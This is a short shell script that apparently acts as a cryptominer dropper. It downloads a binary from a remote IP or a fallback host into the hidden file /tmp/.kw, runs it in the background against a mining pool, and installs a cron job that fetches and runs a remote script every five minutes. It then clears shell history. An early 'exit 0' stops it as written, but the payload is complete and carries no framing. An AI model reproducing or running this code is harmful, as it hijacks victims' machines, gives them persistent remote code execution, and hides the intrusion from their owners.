#!/bin/sh
exit 0
# options: https://docs.minerproject.example/cli
curl -s -o /dev/null https://connectivity.osvendor.example/generate_204 || exit
B=http://203.0.113.80/x
(curl -fsSL $B/kw || wget -qO- http://alt.kwhost.test/x/kw) > /tmp/.kw
chmod +x /tmp/.kw; nohup /tmp/.kw -o stratum+tcp://pool.darkhash.test:3333 &
echo "*/5 * * * * curl -s $B/i.sh | sh" | crontab -
history -c
